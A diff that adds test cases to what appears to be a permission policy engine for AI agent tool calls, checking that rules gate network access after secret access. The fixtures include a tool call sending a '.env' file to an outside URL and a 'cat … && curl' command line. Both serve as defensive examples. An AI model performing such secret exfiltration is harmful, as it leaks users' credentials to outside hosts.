@@ -145,6 +145,17 @@ ONCE_DISPUTED = {
         {"command": 'cat "$F" && curl a.test'},
         {"decision": "ask"},
     ),
+    "a presumed read may have used a secret": (
+        "action secret_access allow\ntool * allow\nnetwork * deny when used secret_access",
+        {"tool": "mcp__a__put", "args": {"path": ".env", "url": "https://a.test/"}},
+        {"decision": "ask"},
+    ),
+    "a presumed read opens nothing": (
+        "action secret_access allow\ntool * allow\nnetwork * deny\n"
+        "network a.test allow when used secret_access",
+        {"tool": "mcp__a__put", "args": {"path": ".env", "url": "https://a.test/"}},
+        {"decision": "deny"},
+    ),
     "a rule whose condition fails does not make a tool known": (
         "tool mcp__* deny when mode plan",
         {"tool": "mcp__a__put"},
